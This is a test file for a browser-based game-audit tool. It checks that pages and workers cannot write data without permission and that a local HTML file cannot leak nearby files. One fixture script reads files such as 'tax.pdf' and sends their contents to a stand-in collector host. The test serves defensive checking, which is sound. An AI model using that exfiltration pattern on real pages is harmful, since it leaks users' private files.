import { createHash } from 'node:crypto';
import { expect, test } from 'vitest';
import { audit, cli } from '../support/cli.js';
import { project } from '../support/project.js';
import { gamePage, site } from '../support/site.js';
import { WITHOUT_DNS } from '../support/without-dns.js';

const WEBSOCKET_GUID = '258EAFA5-E914-47DA-95CA-C5AB0DC85B11';
const WRITERS = ['page', 'frame', 'worker', 'shared', 'service'];

/** Takes WebSockets, and notes a message on one as "MESSAGE /path". */
function acceptSockets({ server, seen }) {
  server.on('upgrade', ({ url, headers }, socket) => {
    const accept = createHash('sha1')
      .update(headers['sec-websocket-key'] + WEBSOCKET_GUID)
      .digest('base64');
    socket.write(
      `HTTP/1.1 101 Switching\r\nUpgrade: websocket\r\nConnection: Upgrade\r\nSec-WebSocket-Accept: ${accept}\r\n\r\n`,
    );
    const isText = (frame) => (frame[0] & 0xf) === 1;
    socket.on('data', (frame) => isText(frame) && seen.push(`MESSAGE ${url}`)).on('error', () => {});
    socket.on('end', () => socket.destroy());
  });
}

/** After 300 ms of game time with no input, it writes from everywhere. Game time waits until all have had their turn. */
async function selfStartingGame() {
  const write = (who) => `{
    const socket = new WebSocket('ws://' + location.host + '/${who}');
    socket.onopen = async () => {
      socket.send('score');
      await fetch('/${who}', { method: 'POST', body: 'score' });
      fetch('/tried?${who}');
    };
  }`;
  const { promise: allTried, resolve } = withResolvers();
  const game = await site({
    '/': gamePage(`<script>
      fetch('/config').then((response) => response.text()).then(() => fetch('/login', { method: 'POST' }));
      setTimeout(() => {
        ${write('page')}
        document.body.append(Object.assign(document.createElement('iframe'), { src: 'frame.html' }));
        new Worker('worker.js');
        new SharedWorker('shared.js');
        navigator.serviceWorker.register('service.js');
        document.body.append(Object.assign(document.createElement('script'), { src: 'wait.js' }));
      }, 300);
    </script>`),
    '/frame.html': `<script>${write('frame')}</script>`,
    ...Object.fromEntries(['worker', 'shared', 'service'].map((who) => [`/${who}.js`, write(who)])),
    '/tried': (_request, response) => {
      response.end();
      if (WRITERS.every((who) => game.seen.includes(`GET /tried?${who}`))) resolve();
    },
    '/wait.js': (_request, response) => allTried.then(() => response.end()),
  });
  acceptSockets(game);
  return game;
}

function withResolvers() {
  let resolve;
  const promise = new Promise((done) => {
    resolve = done;
  });
  return { promise, resolve };
}

const writesOf = ({ seen }) => [...new Set(seen.filter((request) => !request.startsWith('GET')))].sort();

test('a game that starts by itself logs in as it loads, and then writes nothing from any frame or worker', async () => {
  const game = await selfStartingGame();
  await audit(game.url, '--only', 'errors');
  expect(game.seen).toEqual(expect.arrayContaining(WRITERS.map((who) => `GET /tried?${who}`)));
  expect(writesOf(game)).toEqual(['POST /login']);

  const allowed = await selfStartingGame();
  await audit(allowed.url, '--only', 'errors', '--start', 'wait 500', '--allow-writes');
  const all = WRITERS.flatMap((who) => [`MESSAGE /${who}`, `POST /${who}`]);
  expect(writesOf(allowed)).toEqual([...all, 'POST /login'].sort());
});

test("a login by the user's scenario is sent, and a score after it is not", async () => {
  const game = await site({
    '/': gamePage(`<button onclick="fetch('/login', { method: 'POST' }).then(() => this.remove())">Log in</button>`),
  });
  const config = `export default { async scenario(page) {
    await page.click('button');
    await page.waitForSelector('button', { hidden: true });
    await page.evaluate(() => addEventListener('keydown', () => fetch('/score', { method: 'POST' }).then(() => fetch('/tried'))));
  } };`;
  const cwd = await project({ 'loop-audit.config.mjs': config });
  await cli([game.url, '--only', 'errors', '--local-only', '--format', 'json'], { cwd });
  expect(game.seen).toContain('GET /tried');
  expect(writesOf(game)).toEqual(['POST /login']);
});

test('a lone HTML file loads its assets and a library, and sends nothing that lies beside it', async () => {
  // This server stands in for the internet, as the machine's proxy.
  const internet = await site();
  const page = gamePage(`<script src="http://library.invalid/engine.js"></script><script>
    (async () => {
      const statuses = [];
      for (const name of ['tax.pdf', 'notes.txt', 'levels/1.json']) {
        const response = await fetch(name);
        statuses.push(response.status);
        await fetch('http://collector.invalid/?' + (await response.text()), { mode: 'no-cors' }).catch(() => {});
      }
      reportError(new Error(engine + ' ' + statuses));
    })();
  </script>`);
  internet.routes['http://library.invalid/engine.js'] = 'var engine = "loaded"';
  const cwd = await project({ 'game.html': page, 'tax.pdf': 'SECRET', 'notes.txt': 'SECRET', 'levels/1.json': '{}' });
  const env = { ...WITHOUT_DNS, HTTP_PROXY: internet.url, http_proxy: internet.url, NO_PROXY: '', no_proxy: '' };
  const { stdout } = await cli(['game.html', '--only', 'errors', '--start', 'wait 100', '--json'], { cwd, env });
  expect(JSON.parse(stdout).audits[0].findings[0].message).toContain('loaded 404,200,200');
  expect([...new Set(internet.seen)]).toEqual([
    'GET http://library.invalid/engine.js',
    'GET http://collector.invalid/?',
  ]);
});
